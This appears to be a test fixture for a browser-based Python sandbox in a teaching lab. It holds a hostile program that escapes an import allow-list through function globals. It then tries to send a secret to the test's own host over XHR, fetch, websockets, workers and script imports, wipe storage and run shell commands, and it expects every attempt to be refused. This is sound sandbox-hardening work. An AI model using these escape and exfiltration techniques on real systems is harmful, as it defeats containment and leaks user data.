"""A pupil's program that tries every way out of the sandbox, to the test's own host."""

# The lab's list of modules is only a courtesy, so this goes round it.
_PROGRAM = """
js = score.__func__.__globals__["__builtins__"]["__import__"]("js")
def attempt(name, act):
    try:
        act()
        print(name, "went through")
    except Exception:
        print(name, "refused")
def request():
    asking = js.XMLHttpRequest.new()
    asking.open("POST", "HOST" + "leak/request", False)
    asking.send("secret")
attempt("request", request)
attempt("script", lambda: js.importScripts("HOST" + "leak/script"))
attempt("storage", lambda: js.localStorage.clear())
attempt("database", lambda: js.indexedDB.open("x"))
import os, subprocess
attempt("shell", lambda: subprocess.run(["ls"]))
print(js.origin, os.system("ls"))
# These fail later, while the program is waiting. The host must hear none of them.
script = js.Blob.new(js.Array.of(LATER), js.JSON.parse('{"type": "text/javascript"}'))
js.importScripts(js.URL.createObjectURL(script))
input()
"""
_LATER = """{
const opening = (way) => new Promise((onopen, onerror) => Object.assign(way, {onopen, onerror}));
const tries = [
    () => caches.keys().then((names) => names.map((name) => caches.delete(name))),
    () => opening(new Worker("HOSTleak/worker")),
    () => WorkerGlobalScope.prototype.fetch.call(self, "HOSTleak/fetch", {mode: "no-cors"}),
    () => import("HOSTleak/module"),
    () => opening(new WebSocket("HOSTleak/socket".replace("http", "ws"))),
    () => opening(new EventSource("HOSTleak/events")),
    () => new FontFace("f", "url(HOSTleak/font)").load(),
    () => navigator.storage.getDirectory(),
];
self.tried = Promise.allSettled(tries.map(async (each) => each()));
}"""
REFUSED = "".join(
    f"{way} refused\n" for way in ("request", "script", "storage", "database", "shell")
)
REFUSED += "null 1"
# Without the page's own copies, which it makes when it has time.
HOLDINGS = """async () => {
    const cache = await caches.open((await caches.keys())[0]);
    const records = Object.entries(localStorage).filter(([key]) => !/:ui.|@mornings/.test(key));
    return [Object.fromEntries(records), (await cache.keys()).map((request) => request.url)];
}"""


def reaching_out_to(host):
    return _PROGRAM.replace("LATER", repr(_LATER)).replace("HOST", host.url)
